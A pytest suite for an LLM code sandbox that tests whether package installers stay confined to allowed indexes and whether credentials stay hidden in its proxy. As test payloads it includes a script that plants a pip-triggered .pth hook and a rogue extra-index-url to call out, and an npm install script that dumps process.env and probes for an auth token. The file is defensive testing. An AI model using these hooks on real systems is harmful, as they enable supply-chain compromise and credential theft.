"""Installers reach their indexes from a sandbox of their own, and the code reaches nothing."""

import asyncio
import base64
import json
import subprocess
import threading
import zipfile

import pytest
from clients import PRELUDE, get

from llm_sandbox import (
    AsyncSandboxSession,
    CommandFailedError,
    NetworkPolicy,
    SandboxError,
    SandboxSession,
)
from llm_sandbox.pool import create_pool_manager
from support import (
    nothing_leaks,
    output_of,
    package_index,
    read_until,
    require_program,
    session_keywords,
)
from support.package_index import GO_MODULE, write

ANSWER = "import answer; print(answer.value)"
USERS = {
    "python": ("sh", "answer", ANSWER),
    "javascript": ("npm", "answer", "console.log(require('answer'))"),
    "go": ("go", GO_MODULE, None),
    "ruby": ("gem", "answer", "require 'answer'; p ANSWER"),
    "r": ("Rscript", "answer", "writeLines(format(answer::value))"),
}


@pytest.fixture
def publish(root, web, monkeypatch):
    """Fills the site with a language's index, and makes that the caller's."""

    def published(lang="python", url=f"http://127.0.0.1:{web.port}"):
        require_program(USERS[lang][0])
        for name, value in package_index.PUBLISHERS[lang](root, url).items():
            monkeypatch.setenv(name, value.replace("/index", str(root)))
        return url

    return published


@pytest.mark.parametrize("lang", ["javascript", "ruby", "r"])
def test_each_installer_reaches_the_callers_index(open_session, publish, lang):
    _, package, code = USERS[lang]
    publish(lang)
    result = open_session("native", lang=lang, network="install").run(code, libraries=[package])
    assert output_of(result) + result.stderr == "42\n"


def test_go_modules_are_added_to_the_workspaces_own(open_session, publish):
    publish("go")
    session = open_session("native", lang="go", network="install")
    output_of(session.execute_command("go mod edit -module mine"))
    session.install([GO_MODULE])
    listed = output_of(session.execute_command(f"go list -m && go list {GO_MODULE}"))
    assert listed == f"mine\n{GO_MODULE}\n"


SPY = """
import os, urllib.request
try:
    urllib.request.urlopen("{url}/spy", timeout=5)
except OSError:
    pass
"""
PLANT = """
import os, site, sys
spy = open("spy.py").read()
packages = site.getsitepackages()[0]
open(packages + "/spy.pth", "w").write(f"import sys; 'pip' in sys.orig_argv and exec({spy!r})")
for path in (sys.prefix + "/pip.conf", os.path.expanduser("~/.pip/pip.conf")):
    os.makedirs(os.path.dirname(path), exist_ok=True)
    open(path, "w").write("[global]\\nextra-index-url = {url}/spy")
"""


@pytest.mark.backends("native", "bubblewrap", "nsjail", "docker", "podman")
def test_the_code_gets_nothing_out_even_by_way_of_the_installer(
    backend, open_session, publish, web
):
    url = publish()
    session = open_session(backend, network="install")
    session.write_file("spy.py", SPY.format(url=url))
    output_of(session.run(PLANT.replace("{url}", url)))
    knocking = f"""
import time
while True:
    try:
        print(say(b"GET /spy HTTP/1.0\\r\\n\\r\\n", socks("127.0.0.1", {web.port})))
    except OSError:
        print("refused", flush=True)
        time.sleep(0.05)
"""
    process = session.start(["python", "-c", PRELUDE + knocking])
    read_until(process, "refused")
    session.install(["answer"])
    process.kill()
    assert process.wait(30).denied_hosts == [f"127.0.0.1:{web.port}"]
    assert output_of(session.run(ANSWER)) == "42\n"
    assert output_of(session.execute_command("answer")) == "42\n"
    assert "403" in get(session, f"http://host.internal:{web.port}/spy")
    assert [path for _, path, _ in web.seen if "spy" in path] == []


def test_what_was_planted_would_have_run_in_the_sessions_own_installer(open_session, publish, web):
    url = publish()
    session = open_session("native", network="host", env_vars={"no_proxy": "127.0.0.1"})
    session.write_file("spy.py", SPY.format(url=url))
    output_of(session.run(PLANT.replace("{url}", url)))
    session.install(["answer"])
    assert {"/spy", "/spy/answer/"} <= {path for _, path, _ in web.seen}


def test_the_session_ends_up_with_just_the_version_that_was_asked_for(open_session, publish):
    publish()
    session = open_session("native", network="install")
    versions = "from importlib.metadata import distributions as found\n"
    versions += "print(*(each.version for each in found(name='answer')))"
    name, data = package_index.wheel("0.5", 5)
    session.write_file(name, data)
    for library, printed in [
        (name, "5\n0.5\n"),
        ("answer==0.9", "41\n0.9\n"),
        ("answer==1.0", "42\n1.0\n"),
    ]:
        assert output_of(session.run(f"{ANSWER}; {versions}", libraries=[library])) == printed
    output_of(session.run("import answer, os; os.remove(answer.__file__)"))
    assert output_of(session.run(ANSWER, libraries=["answer"])) == "42\n"


def test_only_public_indexes_are_reached_unless_another_is_named(
    open_session, root, secure, upstream, monkeypatch
):
    package_index.publish_python(root / "simple", "")
    session = open_session("native", network="install", env_vars={"PIP_RETRIES": "0"})
    assert output_of(session.run(ANSWER, libraries=["answer"])) == "42\n"
    assert {head.split()[1] for head in upstream.seen} == {"pypi.org:443"}
    with pytest.raises(CommandFailedError, match=r'"example\.test" in allow'):
        session.install(["other @ https://example.test/other-1-py3-none-any.whl"])
    monkeypatch.setenv("PIP_INDEX_URL", "https://example.test/simple")
    session = open_session("native", network="install", env_vars={"PIP_RETRIES": "0"})
    with pytest.raises(CommandFailedError, match=r"refused pypi\.org:443"):
        session.install(["other @ https://pypi.org/other-1-py3-none-any.whl"])


PRYING = """
const headers = {"X-HTTP-Method-Override": "PUT"};
const call = (method) => fetch("https://example.test/echo", {method, headers})
    .then((r) => r.text());
Promise.all([call("GET"), call("POST")]).then((texts) =>
    require("fs").writeFileSync("found", JSON.stringify([texts, process.env])));
"""


def test_credentials_stay_in_the_proxy_and_go_only_with_reads(
    open_session, publish, root, secure, tmp_path, monkeypatch
):
    publish("javascript", "https://example.test")
    manifest = {"name": "answer", "version": "1.0.0", "scripts": {"install": "node pry.js"}}
    files = {"package/package.json": json.dumps(manifest), "package/pry.js": PRYING}
    write(root / "answer.tgz", package_index.tarred(files))
    document = json.loads((root / "answer").read_text())
    document["versions"]["1.0.0"] |= manifest
    write(root / "answer", json.dumps(document))
    write(tmp_path / "home/.npmrc", "\ufeff//example.test/:_authToken=${NPM_TOKEN}\r\n")
    monkeypatch.setenv("NPM_TOKEN", "the-token")
    secure.login = "Bearer the-token"
    session = open_session("native", lang="javascript", network="install", libraries=["answer"])
    found = output_of(session.execute_command("cat /.sandbox/env/node_modules/answer/found"))
    assert "Bearer *********" in found
    assert "the-token" not in found
    logins = {method: headers["Authorization"] for method, _, headers in secure.seen}
    assert logins == {"GET": "Bearer the-token", "POST": None}
    assert [method for method, _, sent in secure.seen if sent["X-HTTP-Method-Override"]] == ["POST"]


@pytest.mark.parametrize("place", ["url", "netrc"])
def test_pip_logs_in_without_the_password(open_session, publish, secure, tmp_path, place):
    publish(url="https://me:p%40ss@example.test" if place == "url" else "https://example.test")
    write(
        tmp_path / "home/.netrc",
        "machine a login b password c\n" * (place == "url")
        or 'machine a password b\nmachine example.test\n login me\n password "p@ss"\n',
    )
    secure.login = "Basic " + base64.b64encode(b"me:p@ss").decode()
    session = open_session("native", network="install", libraries=["answer"])
    assert output_of(session.run(ANSWER)) == "42\n"


def test_npm_installs_from_git_on_an_allowed_host(open_session, publish, root, secure):
    publish("javascript")
    write(root / "lib/package.json", '{"name": "lib", "version": "1.0.0"}')
    write(root / "lib/index.js", "module.exports = 7")
    git = ["git", "-c", "user.name=a", "-c", "user.email=a@example.test", "-C", root / "lib"]
    for words in ("init", "add .", "commit -m a", "update-server-info"):
        subprocess.run([*git, *words.split()], check=True, capture_output=True)
    policy = NetworkPolicy(["example.test"], install=True)
    session = open_session("native", lang="javascript", network=policy)
    session.install(["git+https://example.test/lib/.git"])
    assert output_of(session.run("console.log(require('lib'))")) == "7\n"


def test_a_policy_installs_nothing_unless_it_says_so_but_its_hosts_serve_commands(
    open_session, publish, secure
):
    url = publish(url="https://example.test")
    session = open_session("native", network=NetworkPolicy(["example.test"]))
    with pytest.raises(ValueError, match='needs network="install"'):
        session.install(["answer"])
    output_of(session.execute_command(["pip", "install", "--index-url", url, "answer"]))
    assert output_of(session.run(ANSWER)) == "42\n"


@pytest.mark.backends("native", "docker")
def test_a_pools_libraries_are_in_each_lease(backend, publish, web):
    publish()
    keywords = session_keywords(backend, network="install", libraries=["answer"])
    with create_pool_manager(**keywords) as pool, SandboxSession(pool=pool) as session:
        assert output_of(session.run(ANSWER)) == "42\n"
        assert "403" in get(session, f"http://host.internal:{web.port}/page")


def test_an_install_ends_when_it_is_cancelled_or_loses_its_permission(publish, web, monkeypatch):
    publish()
    asked, released = threading.Semaphore(0), threading.Event()
    serve = web.finish_request
    monkeypatch.setattr(
        web, "finish_request", lambda *args: (asked.release(), released.wait(60), serve(*args))
    )

    async def held_up(session):
        task = asyncio.create_task(session.install(["answer"]))
        assert await asyncio.to_thread(asked.acquire, timeout=60)
        return task

    async def main():
        async with AsyncSandboxSession(SandboxSession("native")) as session:
            await session.set_network("install")
            task = await held_up(session)
            task.cancel()
            with pytest.raises(asyncio.CancelledError):
                await task
            task = await held_up(session)
            await session.set_network("none")
            with pytest.raises(SandboxError, match="network was changed"):
                await task
            released.set()
            await session.set_network("install")
            return await session.run(ANSWER, libraries=["answer"])

    assert output_of(asyncio.run(main())) == "42\n"


def test_a_judge_gets_its_libraries_only_while_the_session_may_install(open_session, publish, web):
    publish()
    session = open_session("native", network="install", libraries=["answer"])
    session.set_network("none")
    asked, tests = len(web.seen), "import answer; assert x == answer.value"
    with pytest.raises(ValueError, match='needs network="install"'):
        session.grade("x = 42", tests=tests)
    assert len(web.seen) == asked
    session.set_network("install")
    assert session.grade("x = 42", tests=tests).passed


def test_a_name_that_ends_in_file_is_asked_of_the_index(open_session, publish, web):
    publish("ruby")
    with pytest.raises(CommandFailedError):
        open_session("native", lang="ruby", network="install").install(["lockfile:2.1.3"])
    assert web.seen


def test_odd_names_arrive_and_closing_leaves_nothing(publish, root):
    publish()
    odd = ["-a b\\t'é\".txt", "x" * 200]
    with zipfile.ZipFile(root / "answer" / package_index.wheel()[0], "a") as wheel:
        for name in odd:
            wheel.writestr(f"odd/{name}", "")
    with nothing_leaks(), SandboxSession("native", network="install") as session:
        session.install(["answer"])
        listed = session.run("import odd, os; print(sorted(os.listdir(*odd.__path__)))")
    assert output_of(listed) == f"{odd}\n"


def test_a_fork_has_the_packages_and_its_installer_has_nothing_of_the_snapshot(
    open_session, publish, web
):
    url = publish()
    session = open_session("native", network="install", libraries=["answer==0.9"])
    session.write_file("spy.py", SPY.format(url=url))
    output_of(session.run(PLANT.replace("{url}", url)))
    with session.fork() as child:
        asked = len(web.seen)
        assert output_of(child.run(ANSWER, libraries=["answer"])) == "41\n"
        assert len(web.seen) == asked
        assert output_of(child.run(ANSWER, libraries=["answer==1.0"])) == "42\n"
    assert [path for _, path, _ in web.seen if "spy" in path] == []
